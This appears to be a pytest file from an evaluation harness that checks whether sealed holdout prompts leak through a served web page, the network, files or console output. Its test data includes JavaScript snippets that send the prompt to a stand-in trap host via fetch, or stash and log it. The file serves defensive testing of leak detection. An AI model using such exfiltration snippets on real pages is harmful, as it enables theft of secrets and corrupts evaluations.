"""Tests pages that try to leak a sealed prompt through the run's evidence."""

import pytest

from prompt_bank.case import FocusArea, Pool
from prompt_bank.packs.holdout_key import HoldoutKey
from prompt_bank.packs.starter import make_pack
from tests.cheats.network.trap import open_trap
from tests.gate_action.registry.commands import save_packs
from tests.support import FEW_CASES, SHORT_TIMEOUTS

# Assembled at run time, so that the served script does not contain it.
CANARY, MARKED_PROMPT = "yranac", '[..."canary"].reverse().join("") + prompt'
LEAKS = {
    "in_a_url": ("remote_request", f"fetch(`http://TRAP/${{encodeURIComponent({MARKED_PROMPT})}}`);"),
    "in_a_later_answer": (
        "transcript_mismatch",
        f"if (globalThis.kept) showResponse(kept, false); globalThis.kept = {MARKED_PROMPT};",
    ),
    "in_a_missing_file_and_the_console": (
        None,
        f"fetch(encodeURIComponent({MARKED_PROMPT})); console.error({MARKED_PROMPT});",
    ),
}


@pytest.mark.parametrize("leak", LEAKS)
def test_sealed_prompt_is_absent_from_public_files(app, tmp_path, leak):
    key, (code, script) = HoldoutKey.generate(), LEAKS[leak]
    key.save(tmp_path / "key")
    save_packs(app.path, [make_pack(Pool.SEALED)], key)
    app.write_policy(
        FEW_CASES + SHORT_TIMEOUTS + "[cases.sealed]\n" + "".join(f"{area} = 1\n" for area in FocusArea)
    )
    with open_trap() as trap:
        leaking = f'showResponse(answer, false); if (!prompt.includes("Zoë")) {{ {trap.substitute_address(script)} }}'
        app.replace("web/app.js", "showResponse(answer, false);", leaking)
        run = app.run(
            *("--mode", "manual_audit", "--pool", "sealed"),
            env={"EVAL_GATE_HOLDOUT_KEY": (tmp_path / "key").read_text()},
        )
        assert not trap.was_reached
    assert (run.code, run.violations) == ((3, {code}) if code else (1, set())), run
    assert ("incident" if "answer" not in leak else "browser") in {
        event["of"] for event in run.list_events("locked")
    }
    assert run.list_events("screenshot") == []
    public = [path for path in tmp_path.rglob("*") if path.is_file()]
    assert [path for path in public if CANARY.encode() in path.read_bytes()] == []
    assert CANARY not in run.stdout + run.stderr
